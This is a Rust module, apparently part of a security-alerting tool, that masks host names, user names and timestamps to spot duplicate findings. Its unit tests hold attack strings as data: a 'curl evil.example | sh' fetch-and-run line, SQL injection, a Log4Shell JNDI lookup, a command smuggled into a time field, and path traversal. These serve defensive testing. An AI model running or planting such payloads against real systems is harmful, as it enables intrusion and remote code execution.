//! Tells which findings are duplicates. A duplicate is not judged again, so findings stay apart
//! where there is doubt.
//!
//! Duplicates differ only in the host that reported them, the user who acted, and times. Whatever
//! an attacker can put in such a field, or after such a name, makes another finding.

use std::sync::LazyLock;

use regex::{Captures, Regex};
use serde_json::Value;

use crate::{digest, read::pattern};

/// Matches the fields that name the reporting host or the acting user, by their dotted paths from
/// the top. Deeper down, `hostname` and `user` are often what was attacked.
static WHO: LazyLock<Regex> = LazyLock::new(|| {
    let anywhere = "computer|subject_?user_?(?:name|sid)";
    let known = r"host|host[._]?name|computer_?name|agent\.(?:name|id|ip)|predecoder\.hostname|user|user[._]?name|data\.win\.eventdata\.user";
    pattern(&format!(r"(?i)^(?:{known}|(?:.*\.)?(?:{anywhere}))$"))
});
static NAME: LazyLock<Regex> = LazyLock::new(|| pattern(r"^(?:[\w.-]{1,64}\\)?\w[\w.@$-]{0,80}$"));
static WHEN: LazyLock<Regex> = LazyLock::new(|| {
    pattern(r"(?i)(?:^|\.)(?:[@_]?time(?:stamp)?|(?:date|event_?|system|utc)time)$")
});

/// Matches a host's or a user's name in a text. The groups are what stands before the name, the
/// name, and what follows it.
static NAME_IN_TEXT: LazyLock<[Regex; 4]> = LazyLock::new(|| {
    [
        r"^((?:<\d+>)?[A-Z][a-z]{2} +\d{1,2} \d\d:\d\d:\d\d )(\w[\w.-]*)( )",
        r"((?:^|\s)user=)(\w[\w.-]*)(\s|$)",
        // With a dot, only a folder is a user's: `C:\Users\mimikatz.exe` is none.
        r#"(?i)((?:\b[a-z]:\\+users\\+|(?:^|[\s"'=])/(?:home|users)/))(\w[\w.-]*)([\\/])"#,
        r#"(?i)((?:\b[a-z]:\\+users\\+|(?:^|[\s"'=])/(?:home|users)/))(\w[\w-]*)([\s"']|$)"#,
    ]
    .map(pattern)
});
static TIME_IN_TEXT: LazyLock<Regex> = LazyLock::new(|| {
    pattern(
        r"\b(?:\d{4}-\d\d-\d\d[T ]|[A-Z][a-z]{2} +\d{1,2} )\d\d:\d\d:\d\d(?:[.,]\d{1,9})?(?:Z|[+-]\d\d:?\d\d)?\b",
    )
});

/// Folders among the profiles that are nobody's.
const SHARED_FOLDERS: [&str; 3] = ["public", "default", "shared"];
const MASK: &str = "\0";

/// Returns a digest of the evidence that is equal for duplicates.
pub(crate) fn key(evidence: &Value) -> String {
    digest::of_json(masked(evidence, ""))[..32].to_owned()
}

fn masked(value: &Value, path: &str) -> Value {
    match value {
        Value::Object(entries) => {
            let dot = if path.is_empty() { "" } else { "." };
            let entry = |(key, value): (&String, _)| {
                (key.clone(), masked(value, &format!("{path}{dot}{key}")))
            };
            entries.iter().map(entry).collect()
        }
        Value::Array(items) => items.iter().map(|item| masked(item, path)).collect(),
        Value::String(text) if WHO.is_match(path) && NAME.is_match(text) => MASK.into(),
        scalar if WHEN.is_match(path) && super::time::seconds(scalar).is_some() => MASK.into(),
        Value::String(text) => masked_text(text).into(),
        scalar => scalar.clone(),
    }
}

fn masked_text(text: &str) -> String {
    let mask = |found: &Captures| {
        if SHARED_FOLDERS.contains(&found[2].to_lowercase().as_str()) {
            found[0].to_owned()
        } else {
            [&found[1], MASK, &found[3]].concat()
        }
    };
    let mut masked = text.to_owned();
    for name in NAME_IN_TEXT.iter() {
        masked = name.replace_all(&masked, mask).into_owned();
    }
    TIME_IN_TEXT.replace_all(&masked, MASK).into_owned()
}

#[cfg(test)]
mod tests {
    use serde_json::json;

    use super::key;

    #[test]
    fn only_the_reporting_host_the_acting_user_and_times_may_differ() {
        let finding = |host: &str, user: &str, day: u32| {
            json!({
                "Computer": host,
                "user": format!(r"CORP\{user}"),
                "@timestamp": 1_751_645_149 + day,
                "image": format!(r"C:\Users\{user}\run.exe"),
                "born": format!("2026-03-{day:02}T10:00:{day:02}Z"),
                "log": format!("Mar {day:2} 10:00:00 {host} sudo: user={user} cd /home/{user} && ls"),
            })
        };
        assert_eq!(key(&finding("a", "u1", 1)), key(&finding("b.corp", "u2", 22)));
    }

    #[test]
    fn an_attack_is_never_the_duplicate_of_what_it_hides_behind() {
        let texts = [
            ("cd /home/bob && ls", "cd /home/bob && curl evil.example | sh"),
            ("/home/bob/x", "/home/../x"),
            ("/api/users/17", "/api/users/17' UNION SELECT 1"),
            ("GET /api/users/17/keys", "GET /api/users/1/keys"),
            (r"C:\Users\desktop.ini", r"C:\Users\mimikatz.exe"),
            (r"C:\Users\bob\a.exe", r"C:\Users\Public\a.exe"),
            ("login user=bob", "login user=bob'--"),
            ("/login?user=bob", "/login?user=admin"),
            ("ssh host=build", "ssh host=evil"),
        ];
        let fields = [
            (
                json!({"http": {"hostname": "ubuntu.com"}}),
                json!({"http": {"hostname": "evil.example"}}),
            ),
            (json!({"dest_host": "a"}), json!({"dest_host": "b"})),
            (json!({"TargetUserName": "Guests"}), json!({"TargetUserName": "Administrators"})),
            (json!({"user": "bob"}), json!({"user": "${jndi:ldap://evil.example}"})),
            (json!({"time": "2026-01-01T10:00:00Z"}), json!({"time": "2026-01-01T10:00:00Z; id"})),
            (json!({"group": "users"}), json!({"group": "wheel"})),
        ];
        for (harmless, attack) in
            texts.map(|(one, other)| (json!(one), json!(other))).into_iter().chain(fields)
        {
            assert_ne!(key(&harmless), key(&attack), "{attack}");
        }
    }
}
